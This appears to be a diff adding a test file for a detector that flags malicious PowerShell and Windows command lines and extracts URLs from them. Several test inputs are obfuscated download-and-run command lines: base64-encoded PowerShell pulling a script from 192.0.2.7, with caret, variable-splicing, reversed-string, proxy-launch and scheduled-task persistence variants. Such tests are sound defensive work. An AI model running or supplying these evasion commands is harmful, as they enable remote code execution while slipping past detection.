@@ -1,0 +1,87 @@
+import base64
+import textwrap
+from random import Random
+
+import pytest
+
+from tests.support import CRADLE
+from whyflag.text.languages import read_document
+from whyflag.text.windows.arguments import split_arguments
+
+URL = "http://192.0.2.7/a.ps1"
+ENCODED = base64.b64encode(CRADLE.encode("utf-16-le")).decode()
+BACKWARDS = f"powershell -e {ENCODED}"[::-1]
+
+
+def urls(text):
+    return [each.value for each in read_document(text, "powershell").indicators if each.kind == "url"]
+
+
+@pytest.mark.parametrize(
+    ("line", "arguments"),
+    [
+        ('"a b c" d e', ["a b c", "d", "e"]),
+        (r'"ab\"c" "\\" d', ['ab"c', "\\", "d"]),
+        (r'a\\\b d"e f"g h', [r"a\\\b", "de fg", "h"]),
+        (r'a\\\\"b c" d', [r"a\\b c", "d"]),
+        ('a"b"" c d', ['ab" c d']),
+    ],
+)
+def test_arguments_are_split_as_the_c_runtime_does(line, arguments):
+    assert [each.text for each in split_arguments(line)] == arguments
+
+
+@pytest.mark.parametrize(
+    "line",
+    [
+        f'powershell -c "echo \\"step #2\\"; {CRADLE}"',
+        f"powershell -w # -enc {ENCODED}",
+        f"pcalua.exe -a cmd /c rem # & pwsh -e {ENCODED}",
+        f'D:\\tools\\update.exe -noni -e "{" ".join(textwrap.wrap(ENCODED, 5))}"',
+        f'cmd /c "set a=power&& set b=shell -e {ENCODED}&& call %a%%b%"',
+        f'cmd /v:on /c "set x={BACKWARDS}&&for /l %i in ({len(ENCODED) + 13},-1,0) do '
+        'set y=!y!!x:~%i,1!&&if %i==0 call %y:~3%"',
+        f'schtasks /create /tn a /sc daily /tr "powershell -e {ENCODED}"',
+    ],
+    ids=lambda line: line[:20],
+)
+def test_the_code_on_a_command_line_is_found(powershell, line):
+    result = powershell.explain(line)
+    assert (result.verdict, URL in [each.value for each in result.indicators]) == ("malicious", True)
+
+
+@pytest.mark.parametrize("line_end", ["\n", "\r\n", " "])
+def test_an_encoded_command_is_whole_at_any_width(line_end):
+    wrapped = {width: line_end.join(textwrap.wrap(ENCODED, width)) for width in range(1, 130)}
+    assert [width for width, each in wrapped.items() if urls(f"powershell -enc {each}") != [URL]] == []
+
+
+def test_carets_change_nothing():
+    random, line = Random(0), f"powershell -nop -enc {ENCODED}"
+    for share in (0.02, 0.3, 1):
+        assert urls("cmd /c " + "".join("^" * (random.random() < share) + each for each in line)) == [URL]
+
+
+def test_cmd_inside_a_script_is_read_once():
+    document = read_document("$name = 'a'\ncmd /c \"who^ami > $name.txt\"", "powershell")
+    assert document.unread == []
+    assert "whoami" in [each.name for each in document.actions]
+
+
+@pytest.mark.parametrize(
+    ("text", "language"),
+    [
+        ("Get-Date", "powershell"),
+        ("powershell.exe -c Get-Date", "powershell"),
+        ("reg query HKLM\\Software; $x = Get-Date", "powershell"),
+        ("svchost.exe -k netsvcs", "command-line"),
+        ('"C:\\Program Files\\App\\app.exe" /quiet', "command-line"),
+        ("@echo off\r\ndir", "command-line"),
+        ("#!/bin/sh\nls -l", "other"),
+        ("cat a.txt > /dev/null", "other"),
+        ("import os\nprint(os.name)", "other"),
+        ("Dim shell\nSet shell = Nothing", "other"),
+    ],
+)
+def test_the_language_is_told(text, language):
+    assert read_document(text, "powershell").language == language
